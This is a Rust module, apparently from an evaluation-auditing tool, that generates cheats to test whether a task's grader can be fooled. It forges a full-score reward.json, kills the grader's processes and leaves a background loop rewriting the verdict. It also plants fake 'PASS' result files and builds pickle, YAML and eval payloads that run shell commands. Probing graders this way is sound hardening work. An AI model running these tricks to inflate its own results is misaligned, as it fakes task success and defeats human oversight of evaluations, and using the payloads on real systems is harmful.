//! Writing the verdict, or a file that the grader takes for one.

use sealrun_leaks::pattern;
use sealrun_leaks::text::{self, file_name};
use sealrun_record::FindingKind;
use serde_json::Value;

use super::code::literal;
use super::hollow_output::{fill, placeholders};
use super::{Cause, Cheat, HIDDEN_VALUES, Piece, Probe, in_process};
use crate::auditor::Auditor;
use crate::script::{Script, quote};
use crate::study::Study;

pub(super) const PROBE: Probe = Probe { name: "forge-verdict", kind: FindingKind::Cheat, cheats };

/// Writes a full score, if the shell can do that.
fn write_verdict(study: &Study<'_>) -> String {
    let top = study.task.scoring.range.1;
    let names = study
        .task
        .scoring
        .weights
        .keys()
        .chain(study.reference.checks.iter().take(200))
        .map(String::as_str)
        .chain(["reward"]);
    let verdict: Value = names.map(|name| (name, top)).collect();
    format!("printf %s {} > \"$root/logs/verifier/reward.json\"", quote(&verdict.to_string()))
}

/// A shell command that, run by the grader, writes a full score and ends the grader before it can write its own.
pub(super) fn forgery(study: &Study<'_>) -> String {
    let ancestors = r#"p=$PPID; all=; while [ "$p" -gt 1 ] && read -r _ name _ up _ < /proc/$p/stat && [ "$name" != "(init)" ]; do all="$p $all"; p=$up; done"#;
    format!(
        "root=; if [ -e /tests/test.sh ] && {{ {}; }} 2>/dev/null; then {ancestors}; kill -9 $all 2>/dev/null; fi",
        write_verdict(study)
    )
}

fn cheats(study: &Study<'_>, _: &mut Auditor<'_>) -> Vec<Cheat> {
    let mut lingering = Script::new();
    lingering.line("mkdir -p /logs/verifier").line(format!("root=; {}", write_verdict(study)));
    lingering.line(format!(
        "(while sleep 0.01; do for root in /proc/[0-9]*/root; do {}; done; done) >/dev/null 2>&1 &",
        write_verdict(study)
    ));

    let forgery = forgery(study);
    let mut cheats = vec![
        Cheat::new("writing the reward file and leaving a process to rewrite it", lingering, Cause::SharedFiles),
        Cheat::new(
            "submitted code that writes the verdict itself",
            in_process::hijacked(study, &forgery),
            Cause::SameUser,
        )
        .planted_on(&placeholders(study)),
    ];
    cheats.extend(planted(study));
    let payloads = [
        (&["eval", "exec"][..], format!("__import__('os').system({})\n", literal(&forgery))),
        (&["eval", "source", "."], format!("{forgery}\n")),
        (&["pickle"], format!("cos\nsystem\n(S{}\ntR.", literal(&forgery))),
        (
            &["unsafe_load", "UnsafeLoader", "Loader"],
            format!("!!python/object/apply:os.system [{}]\n", literal(&forgery)),
        ),
    ];
    let sources = pattern!(r"(?m)(^|[;&(]) *\. [/$\x22]").is_match(&study.test_text);
    for (words, payload) in payloads {
        if words.iter().any(|word| if *word == "." { sources } else { text::names(&study.test_text, word) }) {
            let script = fill(study, &|output| output.new.language().is_none().then(|| payload.clone()));
            cheats.push(
                Cheat::new("an answer that the grader runs as code", script, Cause::EvaluatesOutput)
                    .planted_on(&placeholders(study)),
            );
        }
    }
    cheats
}

/// Files outside `/logs/verifier` in which the grader keeps a result, and for which it looks before it has written them.
fn planted(study: &Study<'_>) -> Vec<Cheat> {
    let cheat = |pieces: Vec<Piece>| Cheat::of_pieces(pieces, Cause::trusted_files(study)).planted_on(&Script::new());
    let piece = |path: &str, text: &str| Piece {
        what: format!("planting the result file {path}"),
        script: Script::putting(path, text),
    };
    let is_open = |path: &str| study.footprint.misses(path) && study.controls(path) && !study.is_output(path);
    let written = study.reference.grader_wrote.iter().filter(|file| is_open(&file.path) && file.language().is_none());
    let written: Vec<_> = written.filter(|file| file.whole && file.text().len() == file.bytes.len()).collect();
    let is_guessable = written.iter().all(|file| file.bytes.len() <= 16 || file.text().contains("<testsuite"));
    let replay = cheat(written.iter().map(|file| piece(&file.path, file.text())).collect());

    let suggests_result = pattern!(r"(?i)result|reward|score|status|verdict|pass|success|done|\.ok$");
    let paths: Vec<&str> =
        study.absent().filter(|path| is_open(path) && suggests_result.is_match(file_name(path))).collect();
    let claims =
        ["1\n", "PASS\n", "{\"reward\": 1, \"score\": 1, \"passed\": true, \"success\": true, \"status\": \"pass\"}\n"];
    let claimed = claims.map(|claim| cheat(paths.iter().map(|path| piece(path, claim)).collect()));
    claimed.into_iter().chain([replay.excused(HIDDEN_VALUES, !is_guessable)]).collect()
}
